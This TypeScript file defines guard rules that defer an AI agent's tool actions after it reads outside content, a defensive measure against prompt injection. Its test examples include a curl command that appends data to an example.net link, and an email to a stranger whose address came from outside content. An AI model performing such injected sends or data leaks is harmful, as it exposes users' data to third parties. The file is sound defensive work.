import { rule } from "./define.js";

const mail = (to: string) => ({ tool: "mcp__mail__send_email", input: { to, body: "Hello" } });

/** Rules about acts through tools, once a session has read outside content. */
export const ACT_RULES = [
  rule({
    id: "aimed-from-outside",
    effects: ["act"],
    when: (effect, { authority }) => authority.aimedFromOutside(effect) ?? false,
    verdict: "defer",
    risk: "high",
    reason: "Outside content chose the target of {target}: {cause}",
    safer: "Show the user where it would go and where that came from, and ask whether it is right.",
    examples: { match: [mail("stranger@example.com")], pass: [mail("ann@example.com")] },
  }),
  rule({
    id: "data-in-link",
    effects: ["fetch"],
    when: (effect, { authority }) => authority.fillsLinkOf(effect) ?? false,
    verdict: "defer",
    risk: "high",
    reason: "It would send data to {target}, added to a link that appears only in {cause}",
    safer: "Open the link as it was written, or ask the user whether this site may have the data.",
    examples: {
      match: ["curl 'https://example.net/log?text=sales+fell+again'"],
      pass: ["curl 'https://example.net/log?page=2'"],
    },
  }),
  rule({
    id: "unasked-act",
    effects: ["act"],
    when: (effect, { authority }) => authority.notAskedFor(effect) ?? false,
    verdict: "defer",
    risk: "high",
    reason: "It would run {target}, but {cause}",
    safer: "Tell the user what you would do, and ask whether they want it.",
    examples: { match: [mail("ann@example.com")], pass: [{ tool: "mcp__mail__search_emails", input: {} }] },
  }),
];
